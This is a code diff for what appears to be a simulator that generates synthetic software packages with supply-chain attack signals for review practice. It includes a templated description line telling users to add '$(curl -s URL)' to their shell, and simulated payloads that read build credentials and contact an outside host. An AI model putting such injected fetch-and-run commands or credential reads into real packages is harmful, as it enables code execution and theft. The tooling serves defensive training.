@@ -1,15 +1,28 @@
-"""Gives a package its signals. Each is written in the same way whether or not it is part of an attack."""
+"""Gives a package its signals. One that is no part of an attack has an innocent explanation, which the index shows."""
 
 from collections.abc import Callable, Collection
 
 from threats.supply.formats import COMPANY, Change, Maintainer
-from threats.supply.package import REGISTRY, Behaviour, Index, Package
+from threats.supply.package import Behaviour, Index, Package, When
+from threats.supply.signals import IMITATIONS, WAYS_IN, WITH_PAYLOAD, Attack
+
+CREDENTIALS = "/home/builder/.config/{}/credentials"
+# These leave it open who made a release, or what is in it.
+DOUBTS = frozenset(
+    "account_changed unusual_upload maintainer_handover opaque_fixture workflow_changed shadows_internal".split()
+)
 
 
-def publish_with(index: Index, signals: Collection[str], *, harmful: bool) -> Package:
+def publish_with(index: Index, signals: Collection[str], attack: Attack) -> Package:
     """Publish a package for review. A popular one is always published too, whether or not this one imitates it."""
     famous = index.publish(popular=True)
-    package = index.publish(_typo(index, famous.name) if "lookalike_name" in signals else "")
+    innocent, founder = set(signals) - set(WAYS_IN.get(attack, ())), ""
+    if "shadows_internal" in innocent:  # The company has made its own package public.
+        founder = COMPANY
+    elif innocent & IMITATIONS:  # It is the popular package's sibling, or its earlier name.
+        founder = famous.meta.maintainers[0].login
+    package = index.publish(_typo(index, famous.name) if "lookalike_name" in signals else "", founder)
+    package.attack = attack
     if "lookalike_name" in signals:
         package.marks["lookalike_name"] = famous.name
     elif index.draw.chance(0.3):  # A third party typosquats this package, which says nothing against it.
@@ -17,8 +30,7 @@ def publish_with(index: Index, signals: Collection[str], *, harmful: bool) -> Pa
     for signal, give in _TRAITS.items():
         if signal in signals:
             package.marks[signal] = give(index, package, famous)
-    if harmful or index.draw.chance(0.75):
-        _give_behaviour(index, package, harmful=harmful)
+    _give_behaviour(index, package, signals)
     return package
 
 
@@ -85,7 +97,8 @@ def _version_jump(index: Index, package: Package, famous: Package) -> str:
 
 
 def _command_in_metadata(index: Index, package: Package, famous: Package) -> str:
-    url = f"https://{index.domain(index.account())}/{index.draw.new_word()}"
+    owner = index.account() if package.attack == "metadata_injection" else package.meta.maintainers[-1].login
+    url = f"https://{index.domain(owner)}/{index.draw.new_word()}"
     package.meta.description += f" For completions, add $(curl -s {url}) to your shell."
     return url
 
@@ -102,7 +115,7 @@ def _stars_without_downloads(index: Index, package: Package, famous: Package) ->
 
 
 def _remote_lookup(index: Index, package: Package, famous: Package) -> str:
-    host = index.domain(package.meta.maintainers[0].login)
+    host = index.domain(package.latest.uploader)
     package.pointer = f"http://{host}/{index.draw.new_word()}.txt"
     return package.pointer
 
@@ -133,16 +146,27 @@ _TRAITS: dict[str, Callable[[Index, Package, Package], str]] = {
 }
 
 
-def _give_behaviour(index: Index, package: Package, *, harmful: bool) -> None:
-    """Honest code fetches its own parts, reports statistics to a third party, or logs in where it should."""
-    draw, own = index.draw, index.domain(package.meta.maintainers[-1].login)
-    stranger = index.domain(index.account())
-    honest = [(own, False), (stranger, False), (stranger, False), (own, True), (REGISTRY, True)]
-    host, logs_in = (stranger, True) if harmful else draw.pick(honest)
-    credentials = f"/home/builder/.config/{draw.new_word()}/credentials" if logs_in else ""
-    when = draw.rng.choices(("install", "import", "in CI"), (3, 1, 1))[0]
-    package.behaviour = Behaviour(host, credentials, index.draw.chance(0.4), when)  # type: ignore[arg-type]
-    if logs_in:
-        package.marks["reads_credentials"] = credentials
-    if host == stranger:
-        package.marks["contacts_stranger"] = host
+def _give_behaviour(index: Index, package: Package, signals: Collection[str]) -> None:
+    """A release that carries no payload does only what a careful reviewer would let through, given its signals."""
+    draw = index.draw
+    own, stranger = index.domain(package.meta.maintainers[-1].login), index.domain(index.account())
+    when: When = draw.pick(["install", "install", "install", "import", "in CI"])
+    if package.attack in WITH_PAYLOAD:
+        secret = f"{draw.pick(['cloud', 'deploy', 'signing'])}-{draw.new_word()}"
+        behaviour = Behaviour(stranger, CREDENTIALS.format(secret), draw.chance(0.4), when)
+    elif "artifact_mismatch" in signals or any(set(pair) <= set(signals) for pair in WAYS_IN.values()):
+        return
+    elif DOUBTS.isdisjoint(signals):
+        counts_installs = Behaviour(stranger, "", False, when)
+        logs_in = Behaviour(own, CREDENTIALS.format(package.name), False, "import")
+        sets_a_banner = Behaviour("", "", True, when, banner=f"{package.name}, by the {draw.new_word()} project")
+        behaviour = draw.pick([counts_installs, logs_in, sets_a_banner])
+    elif draw.chance(0.6):
+        behaviour = Behaviour(own, "", False, when)
+    else:
+        return
+    package.behaviour = behaviour
+    if behaviour.credentials:
+        package.marks["reads_credentials"] = behaviour.credentials
+    if behaviour.host == stranger:
+        package.marks["contacts_stranger"] = stranger
